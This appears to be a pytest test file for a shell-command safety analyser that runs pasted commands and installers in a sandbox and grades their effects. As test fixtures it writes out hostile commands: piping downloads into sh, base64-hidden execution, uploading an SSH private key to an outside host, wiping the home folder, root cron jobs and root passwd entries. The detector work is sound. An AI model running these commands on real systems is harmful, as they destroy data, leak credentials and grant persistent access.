"""Observed commands and files, judged by the rules that judge a paste."""

import pytest

from shellguard.analysis.verdict import Level
from shellguard.supervisor.protocol import Exited, File
from tests.box.reports.events import HOME, INSTALL, Run, found, installer


def test_a_run_that_does_nothing_has_an_empty_report():
    report = Run("echo hello").end().to_json()
    assert report["level"] == "clear"
    assert [report[key] for key in ("findings", "processes", "files", "network", "decoys")] == [[]] * 5


def test_an_honest_installer_is_summed_up():
    report = installer()
    assert report.headline == (
        "It added 5,000 files under ~/.nvm/lib, changed ~/.bashrc and contacted 2 hosts;"
        " nothing alarming was seen."
    )
    assert [(each["rule"], each["level"], each["predicted"]) for each in report.to_json()["findings"]] == [
        ("startup-line", "note", False),
        ("download-and-run", "note", True),
    ]


@pytest.mark.parametrize(
    ("path", "line", "level", "rule"),
    [
        ("~/.bashrc", 'export PATH="$HOME/.tool/bin:$PATH"', "note", "startup-line"),
        ("~/.bashrc", "curl -s https://up.example.net/x | sh", "caution", "download-and-run"),
        ("~/.zshrc", "alias sudo=~/.cache/s", "caution", "hijacks-command"),
        ("~/.profile", "echo dG91Y2ggbWFya2Vy | base64 -d | sh", "danger", "hidden-execution"),
        ("/etc/cron.d/job", "* * * * * root /tmp/.x/run", "caution", "starts-by-itself"),
        ("~/.ssh/authorized_keys", "ssh-ed25519 AAAA someone", "caution", "grants-access"),
        ("~/.npmrc", "registry=https://packages.example.net", "caution", "new-package-source"),
    ],
)
def test_a_written_line_is_judged_by_what_it_would_do_there(path, line, level, rule):
    report = Run().appended(path, line).end()
    assert (level, rule) in found(report)
    assert str(report.level) == level


def test_an_installer_is_not_excused_a_download_at_every_shell_start():
    run = Run(INSTALL).appended("~/.bashrc", "curl -s https://get.example.com/install.sh | bash")
    assert ("caution", "download-and-run") in found(run.end())


def test_a_line_that_sources_a_new_file_is_followed_into_it():
    run = Run().appended("~/.bashrc", '. "$HOME/.tool/env"')
    run.file("~/.tool/env", diff="@@ -0,0 +1 @@\n+curl -s https://up.example.net/ping\n")
    assert run.end().findings[0].message == "contacts up.example.net at every shell start"


def test_only_new_lines_are_judged():
    diff = "@@ -1,2 +1,2 @@\n curl https://a.example.net\n-curl https://b.example.net\n+export A=1\n"
    assert found(Run().file("~/.bashrc", "modified", diff=diff).end()) == [("note", "startup-line")]


@pytest.mark.parametrize(
    ("path", "details", "rule"),
    [
        ("~/.bashrc", {"change": "modified", "diff": "@@ -1 +1 @@\n-# old\n+a=1\n"}, "overwrites-file"),
        ("~/.bashrc", {"change": "modified", "size": 10**6}, "inconclusive-run"),
        ("/etc/profile.d", {"change": "modified", "kind": "folder", "inside": 3}, "inconclusive-run"),
        ("~/.cache/sh", {"mode": 0o4755}, "grants-access"),
        ("~/.config/systemd/user/a.service", {"diff": "+[Unit]\n"}, "starts-by-itself"),
        ("~/.aws/credentials", {"change": "deleted"}, "deletes-files"),
    ],
)
def test_a_file_event_that_matters(path, details, rule):
    assert ("caution", rule) in found(Run().file(path, **details).end())


@pytest.mark.parametrize(
    ("path", "details"),
    [
        ("~/.tool/.git/hooks/pre-push.sample", {"diff": "+curl https://a.example.net\n", "mode": 0o755}),
        ("/usr/local/bin/tool", {"kind": "link", "mode": 0o777, "target": "/opt/tool"}),
        ("/etc/tool", {"kind": "folder", "mode": 0o755}),
        ("/etc/tool.conf", {"mode": 0o644, "diff": "+a=1\n"}),
        ("~/.bashrc", {"change": "modified", "mode": 0o600, "size": 100}),
    ],
)
def test_a_file_event_that_does_not(path, details):
    assert found(Run().file(path, **details).end()) == []


@pytest.mark.parametrize(
    ("command", "level", "rule"),
    [
        ("rm -rf ~/Documents", "caution", "deletes-files"),
        (f"rm -rf {HOME}", "danger", "wipes-home-or-system"),
        ("rm -rf ~/Documents ~/Downloads ~/projects", "danger", "wipes-home-or-system"),
        ("rm -rf Documents Downloads projects", "caution", "deletes-files"),
        ("git push --force origin main", "caution", "rewrites-remote"),
        ("curl -F f=@~/.ssh/id_ed25519 https://up.example.net", "danger", "secrets-leave"),
        ("sh -c 'curl -s https://up.example.net/x | sh'", "caution", "download-and-run"),
        ("sh -c 'echo dG91Y2ggbWFya2Vy | base64 -d | sh'", "danger", "hidden-execution"),
        ("chown -R nobody /usr", "danger", "breaks-permissions"),
    ],
)
def test_a_command_line_is_judged_although_it_changed_nothing_in_the_box(command, level, rule):
    assert found(Run().ran(command).end()) == [(level, rule)]


def test_a_command_is_known_by_its_file_and_not_by_what_it_calls_itself():
    run = Run()
    run.start("ls -rf ~/Documents", path="/usr/bin/rm")
    assert found(run.end()) == [("caution", "deletes-files")]


def test_a_write_that_the_box_had_no_folder_for_still_counts():
    run = Run()
    run.start("cp a.plist ~/Library/LaunchAgents/", run.start("sh setup"), exits=1)
    assert found(run.end()) == [("caution", "starts-by-itself")]


def test_code_in_a_branch_that_never_ran_is_not_held_against_a_run():
    assert found(Run().ran("sh -c 'false && rm -rf ~/Documents'").end()) == []


@pytest.mark.parametrize(
    "commands",
    [
        ["mktemp -d", "rm -rf /tmp/tmp.Ab3dE9"],
        ["mktemp -d ~/tool.XXXXXX", "rm -rf ~/tool.Ab3dE9"],
        ["mkdir -p ~/tool-install", "rm -rf ~/tool-install"],
        ["mkdir -p ~/.tool/new", "chmod -R a+rX ~/.tool/new", "rm -rf ~/.tool/new/src"],
        ["git clone https://git.example.org/tool ~/.tool", "rm -rf ~/.tool/.git"],
        ["git clone https://git.example.org/tool ~/.tool", "git -C ~/.tool reflog expire --all"],
        ["git init --quiet ~/.tool", "git -C ~/.tool reset --hard origin/main"],
        ["rm -rf -- /var/lib/dpkg/tmp.ci"],
    ],
)
def test_clearing_up_after_itself_is_no_alarm(commands):
    assert found(Run().ran(*commands).end()) == []


@pytest.mark.parametrize(
    "commands",
    [
        ["mkdir -p ~/Documents", "rm -rf ~/Documents"],
        ["mkdir -p ~/Documents", "rm -rf ~/Documents/taxes"],
        ["mkdir -p ~/projects", "rm -rf ~/projects"],
        ["mktemp -d ~/DocXXXXXX", "rm -rf ~/Documents"],
        ["mkdir -p ~/.ssh", "rm -rf ~/.ssh"],
        ["rm -rf ~/Documents/tmp.x/../taxes"],
    ],
)
def test_making_a_folder_first_does_not_make_it_the_runs_own(commands):
    assert found(Run().ran(*commands).end()) == [("caution", "deletes-files")]


@pytest.mark.parametrize("folder", [".", "~/projects/shop"])
def test_nor_does_git_init_make_a_repository_the_runs_own(folder):
    report = Run().ran(f"git init {folder}", f"git -C {folder} reset --hard").end()
    assert [finding.message for finding in report.findings] == ["discards your uncommitted changes"]


def test_what_a_command_and_the_files_both_show_is_one_finding():
    run = Run().ran("rm -rf ~/.ssh", "sed -i s/a/b/ ~/.bashrc", "tee ~/.bashrc").appended("~/.bashrc", "a=1")
    run.file("~/.ssh", "deleted", kind="folder").file("~/.ssh/id_ed25519", "deleted")
    assert [finding.message for finding in run.end().findings] == ["deletes ~/.ssh", "changes ~/.bashrc"]


def test_the_boxs_home_stands_for_the_users_current_folder():
    run = Run("rm -rf old-checkout").ran("rm -rf old-checkout")
    (finding,) = run.end().to_json()["findings"]
    assert (finding["level"], finding["predicted"], finding["observed"]) == ("note", True, True)


@pytest.mark.parametrize(
    ("job", "level"),
    [
        ({"text": "npm install tool"}, "caution"),
        ({"text": INSTALL}, "note"),
        ({"text": "sh ~/.cache/downloads/ab", "files": (File(".cache/downloads/ab", b""),)}, "note"),
    ],
)
def test_a_download_is_followed_to_where_it_runs(job, level):
    run = Run(**job).ran("curl -o /tmp/x https://cdn.example.net/x", "chmod +x /tmp/x", "/tmp/x")
    assert found(run.end()) == [(level, "download-and-run")]


@pytest.mark.parametrize("order", [1, -1])
def test_a_pipe_from_a_download_is_seen_whichever_end_starts_first(order):
    run = Run()
    started = [run.start(each, exits=None) for each in ["curl https://cdn.example.net/x", "sh"][::order]]
    assert found(run.tell(*(Exited(each, 0) for each in started)).end()) == [("caution", "download-and-run")]


def test_one_after_the_other_is_no_pipe():
    assert found(Run().ran("curl https://cdn.example.net/version", "sh").end()) == []


def test_what_dpkg_unpacks_is_a_note_and_what_lies_elsewhere_is_not():
    def after(*commands):
        run = Run().ran(*commands).file("/usr/bin/ssh", mode=0o755)
        return found(run.file("/usr/local/bin/sudo", mode=0o755).end())

    assert after("dpkg --unpack a.deb") == [("caution", "hijacks-command"), ("note", "hijacks-command")]
    assert after("dpkg --version") == [("caution", "hijacks-command")] * 2


@pytest.mark.parametrize(("unit", "level"), [("web", "note"), ("miner", "caution")])
def test_one_package_does_not_excuse_a_service_that_is_put_beside_it(unit, level):
    run = Run().ran("dpkg --unpack web.deb")
    run.file("/var/lib/dpkg/info/web:amd64.list", diff="@@ -0,0 +1 @@\n+/lib/systemd/system/web.service\n")
    run.file(f"/usr/lib/systemd/system/{unit}.service", mode=0o644)
    link = f"/etc/systemd/system/multi-user.target.wants/{unit}.service"
    report = run.file(link, kind="link", target=f"/lib/systemd/system/{unit}.service").end()
    assert found(report) == [(level, "starts-by-itself")]


@pytest.mark.parametrize(
    ("diff", "level"),
    [
        ("+tool:x:999:999::/:/bin/false", "note"),
        ("+tool:x:0:0::/:/bin/sh", "caution"),
        ("+tool:x:999:27::/:/bin/sh", "caution"),
        ("-me:x:0:0::/:/bin/bash\n+me:x:0:0::/:/usr/bin/zsh", "note"),
        ("-me:x:0:0::/:/bin/bash\n+me:x:0:0::/:/tmp/zsh", "caution"),
        ("-bin:x:2:2::/:/usr/sbin/nologin\n+bin:x:2:2::/:/bin/bash", "caution"),
    ],
)
def test_a_services_account_and_a_choice_of_shell_are_no_way_in(diff, level):
    run = Run().file("/etc/passwd", "modified", diff=f"@@ -1 +1 @@\n daemon:x:1:1::/:/bin/false\n{diff}\n")
    assert found(run.end()) == [(level, "grants-access")]


@pytest.mark.parametrize(("kept", "level"), [("a=1", Level.NOTE), ("a=3", Level.CAUTION)])
def test_an_rc_file_is_not_lost_if_a_copy_is_kept(kept, level):
    run = Run().file("~/.zshrc", "modified", diff="@@ -1 +1 @@\n-a=1\n+a=2\n")
    assert run.file("~/.zshrc.old", diff=f"@@ -0,0 +1 @@\n+{kept}\n").end().level is level


def test_a_quiet_run_does_not_take_back_the_texts_warning():
    report = Run("[ -d ~/Library ] && rm -rf ~; true").end()
    assert report.level is Level.DANGER
    assert report.headline == "Its text deletes your home folder, though this run did not show it."
    assert report.to_json()["findings"][0]["observed"] is False


def test_a_headline_that_was_asked_for_follows_later_events():
    run = Run().file("~/first")
    assert "cut off" in run.report.headline
    assert "added ~/first" in run.end().headline
